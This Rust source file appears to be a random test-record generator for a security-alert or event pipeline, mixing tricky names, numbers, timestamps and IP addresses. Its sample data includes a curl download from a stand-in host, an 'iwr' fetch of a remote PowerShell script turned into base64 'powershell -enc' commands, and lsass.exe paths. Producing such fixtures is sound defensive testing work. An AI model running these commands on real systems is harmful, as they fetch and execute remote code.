//! Random records whose values are easy to get wrong.

use base64::Engine;
use base64::engine::general_purpose::STANDARD;
use fastrand::Rng;
use serde_json::{Map, Value, json};

const NAMES: &[&str] = &[
    "wks-1",
    "WKS-1",
    "wks-10",
    "Ärger",
    "ärger",
    "ΟΔΟΣ",
    "οδος",
    "οδοσ",
    "İz",
    "i\u{307}z",
    "iz",
    "\u{212a}im",
    "kim",
    "straße",
    "日本",
    " wks-1 ",
    "-",
    "n/a",
    "007",
    "7",
    "a*b",
    "a.b",
    "a\\b",
];
const NUMBERS: &[&str] = &[
    "7",
    "007",
    "0x7",
    "7.0",
    "+7",
    "0.7e1",
    "7.5",
    "-7",
    "-0",
    "0",
    "443",
    "0x1BB",
    "12e4",
    "7 ",
    "0.000000000000000001",
    "9007199254740993",
    "9007199254740992",
    "9223372036854775808",
    "123456789012345678901234567890",
    "1740823200",
    "1740823200000",
    "seven",
];
const TIMES: &[&str] = &[
    "2025-03-01T10:00:00Z",
    "2025-03-01 10:00:00",
    "2025-03-01T11:00:00+01:00",
    "2025-03-01t10:00:00.000z",
    "2025-03-01T10:00:00.000001Z",
    "1969-12-31T23:59:59.5Z",
    "2025-03-01",
    "2025-02-30T10:00:00Z",
    "1740823200",
];
const ADDRESSES: &[&str] = &[
    "10.0.0.1",
    "10.0.0.15",
    "10.1.0.1",
    "192.0.2.7",
    "::ffff:10.0.0.1",
    "::FFFF:a00:1",
    "2001:db8::1",
    "2001:DB8:0:0::1",
    "2001:db8::2",
    "::1",
    "10.0.0.1:443",
    "010.0.0.1",
    "0.0.0.0",
];
const TEXTS: &[&str] = &[
    r"C:\Windows\System32\lsass.exe",
    r"c:\windows\system32\LSASS.EXE",
    r"C:\Temp\lsass.exe.bak",
    "curl http://evil.example/a?b=1 -o \"x y\"",
    "see evil[.]example, or 192.0.2.7",
    "two\nlines",
    "D41D8CD98F00B204E9800998ECF8427E",
    "true",
    "{9f1c}",
    "[not json]",
    "nul\0inside",
    ".*",
    "🙂",
];
/// When records happen: close to the edges of buckets, and often together.
const MOMENTS: &[&str] = &[
    "2025-03-01T10:00:00Z",
    "2025-03-01T10:00:59.999Z",
    "2025-03-01T10:01:00Z",
    "2025-03-01T10:59:59.5Z",
    "2025-03-01T23:59:59Z",
    "2025-03-02T00:00:00Z",
    "2025-04-20T12:30:00Z",
];

pub(crate) struct Awkward(pub(crate) Rng);

impl Awkward {
    pub(crate) fn word(&mut self, words: &[&str]) -> Value {
        words[self.0.usize(..words.len())].into()
    }

    /// One value, or several, perhaps with repeats and gaps.
    fn some(&mut self, words: &[&str]) -> Value {
        let start = self.0.usize(..words.len());
        let neighbours = &words[start..words.len().min(start + 3)];
        match self.0.u8(..12) {
            0 | 1 => (0..self.0.usize(..5)).map(|_| self.word(neighbours)).collect(),
            2 => json!([self.word(words), null, "", self.word(words)]),
            _ => self.word(words),
        }
    }

    fn command(&mut self) -> Value {
        let script = self.word(&["iwr http://hidden.example/p.ps1", "Write-Host Ärger", "7"]);
        let bytes = script.as_str().unwrap().encode_utf16().flat_map(u16::to_le_bytes);
        match self.0.u8(..8) {
            0 | 1 => format!("powershell -enc {}", STANDARD.encode(Vec::from_iter(bytes))).into(),
            2 => {
                format!("{}end-{}", "Long ".repeat(self.0.usize(1..3) * 300), self.0.u8(..2)).into()
            }
            _ => self.some(TEXTS),
        }
    }

    /// An alert or an event. Each path holds strings alone or numbers alone, as a cluster needs.
    pub(crate) fn record(&mut self) -> Value {
        let inner = json!({"n": self.0.i8(6..9), "who": self.some(NAMES)}).to_string();
        let embedded = json!({"to": self.some(ADDRESSES), "inner": inner, "ok": true});
        let items = (0..self.0.usize(..3))
            .map(|_| json!({"key": self.word(NAMES), "n": self.word(NUMBERS)}));
        let items = Value::from_iter(items);
        let sometimes = [
            ("host", self.some(NAMES)),
            ("user", self.some(NAMES)),
            ("target", json!({"user": self.word(NAMES), "at": self.some(TIMES)})),
            ("title", self.word(&["Logon", "logon", "Process started", "4624"])),
            ("src_ip", self.some(ADDRESSES)),
            ("dest_ip", self.word(ADDRESSES)),
            ("dest_port", self.0.choice([0, 7, 443, 8_443]).into()),
            ("bytes", self.some(NUMBERS)),
            ("ratio", self.0.choice([0.1, 0.2, -2.5, 7.0]).into()),
            ("signed", self.0.bool().into()),
            ("command_line", self.command()),
            ("Note", self.some(TEXTS)),
            ("items", items),
            (
                "details",
                self.0.choice([embedded, json!(["a", "A", 7])]).unwrap().to_string().into(),
            ),
            ("payload", self.word(&["d2tzLTE=", "wks1", "192.0.2.99"])),
        ];
        let mut record = Map::from_iter([("timestamp".into(), self.word(MOMENTS))]);
        record.extend(
            sometimes.into_iter().filter(|_| self.0.u8(..4) > 0).map(|(key, it)| (key.into(), it)),
        );
        if self.0.u8(..8) == 0 {
            record.insert(format!("rare{}", self.0.u8(..3)), self.some(NUMBERS));
        }
        record.into()
    }
}
